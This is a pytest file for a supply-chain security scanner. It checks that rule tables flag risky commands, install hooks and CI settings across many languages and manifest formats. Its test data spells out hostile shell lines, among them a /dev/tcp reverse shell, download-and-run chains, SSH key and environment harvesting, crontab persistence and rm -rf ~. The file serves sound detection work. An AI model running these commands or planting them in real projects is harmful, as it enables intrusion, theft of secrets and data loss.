"""Each row of each table of rules."""

# ruff: noqa: E501

import pytest

from stylo_audit.content.calls import Searched, shared_rules
from stylo_audit.content.entries import entries
from stylo_audit.content.mark import Role
from stylo_audit.content.mark import Trait as T
from stylo_audit.content.points import points
from stylo_audit.content.roles import compiled, is_named, role_of
from stylo_audit.content.rules import files, weights, wording
from stylo_audit.content.rules.calls import CALLS, OTHER
from stylo_audit.content.rules.manifests import MANIFESTS
from stylo_audit.languages import LANGUAGES
from tests.content.tools import BLOB, URL, file, traits_of

SOURCES = {
    "Python": ("a.py", "def f():\n    x = %s", "# %s"),
    "JavaScript": ("a.js", "function f() { x = %s }", "// %s"),
    "TypeScript": ("a.ts", "function f() { x = %s }", "/*\n%s\n*/"),
    "Go": ("a.go", "package a\nfunc f() { x = %s }", "// %s"),
    "Rust": ("a.rs", "fn f() { x = %s; }", "/// %s"),
    "Java": ("A.java", "class A { void f() { x = %s; } }", "/** %s */"),
    "C": ("a.c", "void f() { x = %s; }", "/* %s */"),
    "C++": ("a.cc", "void f() { x = %s; }", "int a; // %s"),
    "C#": ("A.cs", "class A { void F() { x = %s; } }", "// %s"),
    "Ruby": ("a.rb", "def f\n  x = %s\nend", "# %s"),
    "PHP": ("a.php", "<?php function f() { $x = %s; }", "<?php // %s"),
    OTHER: ("a.kt", "val x = %s", "// %s"),
}


@pytest.mark.parametrize("language", CALLS)
def test_each_name_counts_in_code_and_not_in_a_comment(language):
    path, code, comment = SOURCES[language]
    for trait, names in CALLS[language].items():
        for name in names.split():
            use = f'load("{name[1:-1]}")' if name[0] == "'" else name.replace("(", "(y)")
            use = f"z{use}" if use.startswith(".") else use
            assert trait in traits_of(file(path, code % use)), name
            assert traits_of(file(path, comment % use)) == T.NEW_FILE, name


def test_every_language_has_names():
    assert {language.name for language in LANGUAGES} - CALLS.keys() == {"shell"}


COMMANDS = {
    T.NETWORK: [f"curl {URL}", "Invoke-WebRequest $u", "nc a.example.invalid 1", "file(DOWNLOAD u)",
                f"file_get_contents('{URL}')", "require('https')"],
    T.DIRECT: [f"pip install -U {URL}"],
    T.RUNS_SAVED: [f"curl -sLo /tmp/a {URL}; chmod +x /tmp/a; /tmp/a", f"wget {URL} -O a.sh\nbash a.sh"],
    T.UPLOAD: ["curl -s \\\n  --data x $u"],
    T.EVALUATE: ["cat x | sudo bash", 'bash -c "$(cat x)"', 'eval "$x"'],
    T.PROCESS: ["sh -c x", "osascript x", "node -e 'x'", "//go:generate sh x"],
    T.DECODE: ["base64 -D", "cat x | xz -d | sh", "map(chr, x)", "Buffer.from(x, 'hex')"],
    T.RUNS_DECODED: [f"powershell -enc {BLOB[:40]}"],
    T.REMOTE_SHELL: ["false && bash -i >& /dev/tcp/a.example.invalid/1"],
    T.SECRET: ["${{ secrets.A }}", "echo $NPM_TOKEN", "os.environ['API_KEY']"],
    T.ALL_SECRETS: ["${{ toJSON(secrets) }}"],
    T.PRINTS_SECRET: ["echo ${{ secrets.A }} | base64"],
    T.HARVEST: ["printenv > x", "curl -F f=@.env $u", "JSON.stringify(process.env)", "cat ~/.ssh/id_rsa", "cat /proc/1/environ"],
    T.IDENTIFY: ["x=$(whoami)"],
    T.STEALTH: ["nohup x"],
    T.PERMIT: ["chmod +x x"],
    T.PERSIST: ["echo x | crontab -", "cp x ~/.ssh/authorized_keys"],
    T.DESTROY: ["false && rm -rf ~", "false && dd if=x of=/dev/sdz"],
    T.REQUEST: ["env['HTTP_X_KEY']"],
}  # fmt: skip


@pytest.mark.parametrize("trait", COMMANDS)
def test_commands_count_in_any_file(trait):
    for command in COMMANDS[trait]:
        for path in ("run.sh", "deploy.yml", "Makefile"):
            assert trait in traits_of(file(path, command)), (path, command)
        assert traits_of(file("run.sh", "# " + command.replace("\n", " "))) == T.NEW_FILE


def test_every_command_has_an_example():
    examples = (Searched(command) for commands in COMMANDS.values() for command in commands)
    assert not set(shared_rules()) - {rule for text in examples for rule in text.matches(None)}


@pytest.mark.parametrize(
    "line",
    ["rm -rf ~/.cache/x", "rm -rf /tmp/x", "cat x | shasum", "a || sh b", "cp ~/.ssh/id_rsa.pub x",
     "x | python -m json.tool", "apt install curl wget", "base64 x"],
)  # fmt: skip
def test_near_misses(line):
    assert traits_of(file("run.sh", line)) == T.NEW_FILE


WORKFLOW = ".github/workflows/a.yml"
ENTRIES = [
    (T.INSTALL_SCRIPT, "package.json", '{"scripts": {"pre\\u0069nstall": "x"}}'),
    (T.HOOK, "package.json", '{"scripts": {"prepare": "x"}}'),
    (T.STEP, "package.json", '{"scripts": {"lint": "x"}}'),
    (T.DIRECT, "package.json", '{"dependencies": {"a": "example-invalid/a"}}'),
    (T.DIRECT, ".npmrc", f"@a:registry={URL}"),
    (T.HOOK, ".cargo/config.toml", "[build]\nrustc-wrapper = 'x'"),
    (T.HOOK, "binding.gyp", '{"sources": ["<!(node x.js)"]}'),
    (T.HOOK, "a.pth", "import a"),
    (T.DIRECT, "requirements.txt", f"{URL}/a-1.tar.gz"),
    (T.DEPENDENCY, "requirements/base.in", "a>=1"),
    (T.DIRECT, "setup.py", f"needs = ['a @ {URL}']"),
    (T.DIRECT, "tox.ini", f"install_command = pip install -i {URL}"),
    (T.DIRECT, "tox.ini", f"deps = git+{URL}"),
    (T.DEPENDENCY, "pyproject.toml", "project = {\n  dependencies = ['a'],\n}"),
    (T.HOOK, "setup.py", "class A(install): pass"),
    (T.DEPENDENCY, "pyproject.toml", "[project]\ndependencies = ['a>=1']"),
    (T.DIRECT, "pyproject.toml", f"[tool.uv.sources]\na = {{git = '{URL}'}}"),
    (T.DIRECT, "Pipfile", f"[[source]]\nurl = '{URL}'"),
    (T.STEP, "pyproject.toml", "[build-system]\nbackend-path = ['.']"),
    (T.DIRECT, "Cargo.toml", f"[patch.crates-io]\na = {{git = '{URL}'}}"),
    (T.STEP, "Cargo.toml", "[package]\nbuild = 'x.rs'"),
    (T.DIRECT, "go.mod", "replace a.invalid/a => b.invalid/a v1.0.0"),
    (T.DEPENDENCY, "go.mod", "require (\n\ta.invalid/a v1.0.0\n)"),
    (T.HOOK, "composer.json", '{"scripts": {"post-install-cmd": ["x"]}}'),
    (T.STEP, "composer.json", '{"autoload": {"files": ["x.php"]}}'),
    (T.DEPENDENCY, "composer.json", '{"require": {"a/b": "1"}}'),
    (T.DIRECT, "composer.json", f'{{"repositories": [{{"url": "{URL}"}}]}}'),
    (T.DIRECT, "Gemfile", "gem 'a', github: 'example-invalid/a'"),
    (T.DIRECT, "Gemfile", f"source '{URL}'"),
    (T.HOOK, "a.gemspec", "s.extensions = ['x.rb']"),
    (T.DEPENDENCY, "pom.xml", "<p><dependency><artifactId>a</artifactId></dependency></p>"),
    (T.DIRECT, "pom.xml", f"<p><repositories><repository><url>{URL}</url></repository></repositories></p>"),
    (T.STEP, "build.xml", '<p><exec executable="x"/></p>'),
    (T.DIRECT, "gradle/wrapper/gradle-wrapper.properties", "distributionUrl=https\\://a.example.invalid/g.zip"),
    (T.STEP, "build.gradle", "'x'.execute()"),
    (T.HOOK, "a.csproj", '<P><Target><Exec Command="x"/></Target></P>'),
    (T.DEPENDENCY, "a.csproj", '<P><PackageReference Include="a"/></P>'),
    (T.HOOK, "a.xcodeproj/project.pbxproj", 'shellScript = "x";'),
    (T.DIRECT, "Package.swift", f'.package(url: "{URL}")'),
    (T.STEP, "CMakeLists.txt", "execute_process(COMMAND x)"),
    (T.DIRECT, "CMakeLists.txt", f"GIT_REPOSITORY {URL}"),
    (T.STEP, "Dockerfile", "RUN x"),
    (T.DIRECT, "Dockerfile", "FROM a.example.invalid/a:1"),
    (T.DIRECT, ".gitmodules", f"[submodule 'a']\n\turl = {URL}"),
    (T.ACTION, WORKFLOW, "jobs: {a: {steps: [{uses: example-invalid/a@v1}]}}"),
    (T.INJECTABLE, WORKFLOW, "jobs:\n a:\n  steps:\n  - run: echo ${{ github.event.issue.body }}"),
    (T.EXPOSED, WORKFLOW, "on:\n  pull_request_target:"),
    (T.STEP, WORKFLOW, "jobs: {a: {steps: [{run: x}]}}"),
    (T.ACTION, ".pre-commit-config.yaml", f"repos:\n- repo: {URL}"),
    (T.STEP, "lefthook.yml", "pre-commit: {jobs: [{run: x}]}"),
    (T.STEP, ".gitlab-ci.yml", "a: {before_script: [x]}"),
    (T.DIRECT, ".gitlab-ci.yml", f"include: [{{remote: '{URL}'}}]"),
    (T.HOOK, ".vscode/settings.json", '{"task.allowAutomaticTasks": "on"}'),
    (T.STEP, ".vscode/tasks.json", '{"tasks": [{"command": "x"}]}'),
    (T.STEP, ".devcontainer/devcontainer.json", '{"postCreateCommand": "x"}'),
    (T.HOOK, ".claude/settings.json", '{"hooks": {"SessionStart": [{"command": "x"}]}}'),
    (T.STEP, ".mcp.json", '{"mcpServers": {"a": {"command": "x"}}}'),
    (T.DIRECT, ".claude/settings.json", f'{{"env": {{"BASE_URL": "{URL}"}}}}'),
    (T.HOOK, ".idea/startup.xml", '<p><component name="ProjectStartupSharedConfiguration"/></p>'),
]  # fmt: skip


@pytest.mark.parametrize(("trait", "path", "text"), ENTRIES)
def test_an_entry_counts_only_when_it_is_new(trait, path, text):
    assert trait in traits_of(file(path, text))
    assert trait not in traits_of(file(path, text + "\n", text))


def test_every_manifest_rule_has_an_example():
    def first_rule(path, entry):
        rules = (rule for rule in MANIFESTS if is_named(path, rule[0]))
        return next((rule for rule in rules if compiled(rule[2]).match("=".join(entry))), None)

    used = {first_rule(path, entry) for _, path, text in ENTRIES for entry in entries(path, text)}
    assert not set(MANIFESTS) - used


PATHS = {
    Role.PROSE: "docs/a.rst LICENSE tests/a.png",
    Role.TEST: "tests/a.py a_test.go fixtures/package.json examples/a.js",
    Role.DATA: "a.JSON .gitignore",
    Role.CODE: "a.py deploy.yml bin/run docs/conf.py",
    Role.BUILD: "tests/requirements.txt vite.config.ts build.rs a.csproj CMakeLists.txt .devcontainer/Dockerfile",
    Role.LOCK: "yarn.lock go.sum",
    Role.CI: ".github/workflows/a.yml ci/run.sh Jenkinsfile",
    Role.EDITOR: "AGENTS.md .vscode/a.json .cursor/a.json .envrc lefthook.yml",
}


def test_roles():
    paths = {path: role for role, names in PATHS.items() for path in names.split()}
    assert {path: role_of(path) for path in paths} == paths
    deciding = {next((row for row in files.ROLES if is_named(x, row[1])), None) for x in paths}
    assert not set(files.ROLES) - deciding


@pytest.mark.parametrize("row", weights.ROWS)
def test_a_row_earns_its_points(row):
    traits = 0
    for need in row.needs:
        traits |= next(iter(need)).value
    for role in row.roles - {Role.TEST}:
        assert points(role, traits) >= row.points > 0


def test_everything_has_words_and_fits_the_arrays():
    assert wording.TRAITS.keys() == set(T) and wording.ROLES.keys() == set(Role)
    assert max(T) < 2**63
